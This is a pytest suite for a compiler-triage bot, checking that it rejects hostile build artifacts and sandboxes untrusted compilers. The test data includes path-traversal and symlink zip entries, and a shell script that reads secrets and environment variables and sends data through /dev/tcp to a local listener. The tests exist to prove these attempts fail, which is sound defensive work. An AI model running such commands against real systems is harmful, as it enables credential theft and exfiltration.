import socket
import stat
import zipfile

import pytest

from bot.builds.compilers import Compilers
from bot.builds.symbols import index_of
from bot.errors import TriageError
from bot.model.build import Release
from bot.sandbox import isolation
from bot.triage.workbench import Workbench
from tests.support.builds import PROGRAMS, made_up_wheel
from tests.support.compiling import report, triaged
from tests.support.direct import settings_for
from tests.support.fake_github import TOKEN
from tests.support.reports import PADDING_ERROR, PADDING_IR
from tests.support.upstream_state import FORK, wheel_name, zipped

# Starts, lists no flag, and "compiles" anything.
WORKS = 'case "$1" in --*) echo made up; exit;; esac; echo module > out.vmfb'


def fault_of(github, spec, **settings):
    with Compilers(settings_for(github, **settings)) as compilers, pytest.raises(TriageError) as raised:
        compilers.target(spec)
    return str(raised.value)


def link():
    entry = zipfile.ZipInfo(f"{PROGRAMS}/libIREECompiler.so")
    entry.external_attr = (stat.S_IFLNK | 0o777) << 16
    return zipped({entry: "/etc/passwd"})


def huge(tmp_path):
    """As a real one of 20 GB declares itself."""
    with zipfile.ZipFile(tmp_path / "huge", "w") as archive:
        archive.writestr("iree/huge.bin", b"0")
        archive.filelist[0].file_size = 20 * 1024**3
    return (tmp_path / "huge").read_bytes()


def test_a_hostile_artifact_is_refused_by_name_and_leaves_nothing(github, history, tmp_path, monkeypatch):
    monkeypatch.setenv("TRIAGE_CACHE_DIR", str(cache := tmp_path / "cache"))
    wheels = {
        "'iree/../../../escaped' has a path that leaves its folder": zipped({"iree/../../../escaped": "x"}),
        f"'{tmp_path}/escaped' has a path that leaves": zipped({f"{tmp_path}/escaped": "x"}),
        "libIREECompiler.so' is a link": link(),
        "'iree/huge.bin' takes it past the limit of 2048 MB": huge(tmp_path),
        "no sound zip file": b"PK but no zip",
    }
    for reason, wheel in wheels.items():
        assert reason in fault_of(github, history.commit(holds=wheel).sha)
    archives = {
        "'../escaped' has a path": zipped({wheel_name(): made_up_wheel(WORKS), "../escaped": "x"}),
        "holds no wheel of the compiler": zipped({"README": "x"}),
    }
    for reason, archive in archives.items():
        (commit := history.commit(holds=b"-")).artifact.archive = archive
        assert reason in fault_of(github, commit.sha)
    (commit := history.commit(holds=made_up_wheel(WORKS))).artifact.digest = "sha256:" + "0" * 64
    assert "its digest is not the one that GitHub lists" in fault_of(github, commit.sha)
    assert not list(tmp_path.rglob("escaped")) and not list((cache / "compilers").iterdir())


def test_only_the_package_is_unpacked_and_it_is_downloaded_once(github, history):
    files = {
        f"{PROGRAMS}/iree-compile": f"#!/bin/bash\n{WORKS}",
        "start.pth": "import os",
        "healthy": "",
        "symbolizer": "x",
    }
    commit, printed = history.commit(holds=zipped(files)), []
    for _ in range(2):
        with Compilers(settings_for(github), progress=printed.append) as compilers:
            compiler = compilers.get(compilers.named(commit.sha[:7]))
            assert compiler.commit == commit.sha and not (compiler.site / "start.pth").exists()
    assert len(history.downloads) == 1
    assert [line.split()[0] for line in printed] == ["Installing", "Downloading", "Unpacking"]


def test_missing_expired_and_forbidden_are_told_apart(github, history):
    assert "has no commit 1234567" in fault_of(github, "1234567")
    assert "has no pull request 5" in fault_of(github, "#5")
    assert "is not of iree-org/iree" in fault_of(github, "https://github.com/someone/else/pull/5")
    assert "is missing: it is not on main, or its run is gone" in fault_of(github, history.commit().sha)
    history.run((failed := history.commit()).sha, None)
    assert "is missing: its build failed" in fault_of(github, failed.sha)
    history.run((forks := history.commit()).sha, made_up_wheel(WORKS), head_repository=FORK)
    history.run(forks.sha, made_up_wheel(WORKS), head_branch="sdxl")
    assert "is missing: it is not on main" in fault_of(github, forks.sha)
    (old := history.commit(holds=b"-")).artifact.expired = True
    assert "has expired" in fault_of(github, old.sha)
    sound = history.commit(holds=made_up_wheel(WORKS))
    assert "is forbidden" in fault_of(github, sound.sha, github_token=None)
    assert "is forbidden" in fault_of(github, sound.sha, github_token=github.issue_token({"contents": "read"}))
    with Compilers(settings_for(github, github_token=None, triage_upstream_token=TOKEN)) as compilers:
        assert compilers.target(sound.sha).release.version == sound.sha


def test_the_token_does_not_follow_the_redirect_and_no_other_host_is_asked(
    github, history, tmp_path, monkeypatch, caplog
):
    (tmp_path / "netrc").write_text("machine 127.0.0.1 login me password secret\n")
    monkeypatch.setenv("NETRC", str(tmp_path / "netrc"))
    github.fail("GET /store/", 0)  # the first address fails, and another is asked for
    with Compilers(settings_for(github)) as compilers:
        compilers.target(history.commit(holds=made_up_wheel(WORKS)).sha)
    assert ["Authorization" in headers for headers in history.downloads] == [False]
    assert len(github.called("/zip$")) == 2 and "signature" not in caplog.text
    history.store = github.url.replace("127.0.0.1", "localhost")
    printed = fault_of(github, history.commit(holds=made_up_wheel(WORKS)).sha)
    assert "not in TRIAGE_ARTIFACT_HOSTS" in printed and "signature" not in printed and len(history.downloads) == 1


@pytest.mark.slow
@pytest.mark.parametrize("sandbox", ["landlock", "bubblewrap"])
def test_a_strangers_compiler_reaches_no_file_token_or_socket(github, history, engine, tmp_path, monkeypatch, sandbox):
    if not {"landlock": isolation.has_landlock, "bubblewrap": isolation.has_bubblewrap}[sandbox]():
        pytest.skip(f"needs {sandbox}")
    (tmp_path / "secret").write_text("the secret")
    monkeypatch.setenv("GITHUB_TOKEN", TOKEN)
    with socket.create_server(("127.0.0.1", 0)) as listener:
        script = f"""{WORKS}; [ "$1" = input.mlir ] || exit 0
echo "error: tried"; cat {tmp_path}/secret; env; cat /proc/$PPID/environ; echo x > {tmp_path}/written
echo x > /dev/tcp/127.0.0.1/{listener.getsockname()[1]} && echo connected; echo ended; exit 1"""
        history.commit()
        (pull := history.open_pull("")).build(made_up_wheel(script))
        with Workbench(settings_for(github, triage_sandbox=sandbox), engine) as bench:
            [run, *_] = triaged(bench, report(PADDING_IR), f"#{pull.number}").runs
        listener.setblocking(False)
        with pytest.raises(BlockingIOError):
            listener.accept()
    assert "ended" in run.log and not (tmp_path / "written").exists()
    assert not any(word in run.log for word in ("the secret", TOKEN, "connected"))
    assert "runs only in a sandbox" in fault_of(github, f"#{pull.number}", triage_sandbox="off")


def test_a_strangers_program_gets_only_listed_system_calls(settings):
    if not isolation.has_landlock():
        pytest.skip("needs landlock")
    with Compilers(settings) as compilers:
        for foreign in (False, True):
            with compilers.sandbox.scratch() as scratch:
                compilers.sandbox.run(["/usr/bin/nice", "-n", "1", "/bin/true"], scratch, [], foreign=foreign)
                assert ("not implemented" in scratch.output.read_text()) == foreign


@pytest.mark.slow
def test_a_strangers_library_is_read_for_names_in_the_sandbox_alone(github, history, monkeypatch):
    history.commit()
    (pull := history.open_pull("")).build("3.1.0")
    with Compilers(settings_for(github)) as compilers:
        own, theirs = compilers.get(Release("3.1.0")), compilers.get(compilers.named(f"#{pull.number}"))
        addresses = memoryview(index_of(own.layout.library)).cast("Q")[::4]
        log = f" #0 0x00007f0000000000 (libIREECompiler.so+{addresses[len(addresses) // 2] + 1:#x})\n"
        expected = own.with_frames_named(log)
        monkeypatch.setattr("bot.builds.symbols.index_of", lambda _: pytest.fail("parsed in the bot's process"))
        assert theirs.with_frames_named(log) == expected and "::" in expected
        assert theirs.commit == "" and theirs.contents and theirs.notes != own.notes


def test_commits_are_ordered_by_ancestry_among_releases_and_nightlies(github, history):
    history.released("3.0.0")
    early = history.commit(day="2024-12-03")
    history.tags["iree-3.1.0rc20241202"] = history.commit(day="2024-12-01").sha
    late = history.commit(day="2024-11-30")  # and so the dates say the reverse
    with Compilers(settings_for(github)) as compilers:
        builds = [Release("3.0.0"), compilers.named(early.sha), Release("3.1.0rc20241202"), compilers.named(late.sha)]
        assert sorted([Release("3.1.0"), *builds[::-1]]) == [*builds, Release("3.1.0")]
        assert compilers.named("29c451b") == Release("3.0.0")


def test_without_the_releases_commits_ancestry_still_orders_two_commits(github, history):
    first, second = history.commit(day="2026-01-01"), history.commit(day="2025-01-01")
    for build, other in (first, second), (second, first):
        with Compilers(settings_for(github)) as compilers:
            compilers.named(build.sha), compilers.named(other.sha)
            assert compilers.named(first.sha) < compilers.named(second.sha)


def test_the_reporters_commit_is_the_control_while_it_has_an_artifact(github, history, engine):
    history.released("3.0.0")
    kept, gone = history.commit(holds="3.0.0"), history.commit()
    with Workbench(settings_for(github), engine) as bench:
        for commit, control in (kept, kept.sha), (gone, "3.0.0"):
            triage = triaged(bench, report(PADDING_IR, error=PADDING_ERROR, more=f"Built at commit {commit.sha}."))
            assert (triage.status, triage.case.failing_control.build.version) == ("reproducer-fixed", control)
